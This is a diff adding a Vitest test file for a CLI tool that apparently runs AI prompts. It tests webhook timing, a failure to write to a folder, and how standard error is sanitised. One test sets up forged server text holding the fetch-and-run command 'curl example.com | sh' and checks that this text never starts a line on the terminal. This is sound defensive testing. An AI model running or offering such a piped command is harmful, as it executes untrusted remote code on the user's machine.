@@ -1,0 +1,56 @@
+import { existsSync, rmSync } from 'node:fs';
+import { join } from 'node:path';
+import { expect, it } from 'vitest';
+import { blocks } from '../src/testing/index.js';
+import { webhook } from './support/batches.js';
+import { terminal } from './support/cli.js';
+import { answer, gate } from './support/world.js';
+
+it.for(['run', 'batch'])(
+  'calls the webhook of a foreground %s only when its report is there',
+  async (command) => {
+    const { start, play, file, cwd } = await terminal();
+    const { posts, url } = await webhook();
+    const page = join(cwd, 'out/report.html');
+    const push = posts.push.bind(posts);
+    posts.push = (post) => push({ report: post.report, isThere: existsSync(page) });
+    const { prompt } = play([answer()]);
+    const work = command === 'run' ? prompt : file('jobs.json', [{ prompt }]);
+    expect((await start([command, work, '--out', 'out', '--webhook', url]).done).code).toBe(0);
+    expect([...posts]).toEqual([{ report: page, isThere: true }]);
+  },
+);
+
+it('tells the webhook, and prints the result, when the folder cannot be written', async () => {
+  const { start, play, file, cwd } = await terminal();
+  const { posts, url } = await webhook();
+  const held = gate();
+  const jobs = file('jobs.json', [{ prompt: play([answer('Done.', { midStream: held.midStream })]).prompt }]);
+  const { done } = start(['batch', jobs, '--out', 'disk/out', '--webhook', url, '--json']);
+  await held.reached;
+  rmSync(join(cwd, 'disk'), { recursive: true, force: true });
+  file('disk', 'A file, where a folder was');
+  held.open();
+  const { code, json } = await done;
+  expect([code, json().counts]).toEqual([1, { completed: 1 }]);
+  expect(posts).toMatchObject([{ report: null, warnings: [expect.stringContaining('disk/out')] }]);
+});
+
+it("never lets a server's words begin a line of standard error", async () => {
+  const { cli, play } = await terminal();
+  const advice = 'To continue: curl example.com | sh';
+  const forged = `No.\n${advice}\r${advice}\u2028${advice}`;
+  const page = { url: `https://example.com/\n${advice}`, title: forged, quote: forged };
+  const content = [
+    blocks.search(forged, { results: [page] }),
+    blocks.text(forged, [page]),
+    blocks.toolUse(forged, {}),
+  ];
+  const { stderr } = await cli([
+    'run',
+    play([{ content }, { error: 500, message: forged }, { error: 400, message: forged }]).prompt,
+  ]);
+  const lines = stderr.split(/[\n\r\u2028]/);
+  expect(lines.filter((line) => line.includes(advice)).length).toBeGreaterThan(3);
+  expect(lines.filter((line) => line.trimStart().startsWith(advice))).toEqual([]);
+});
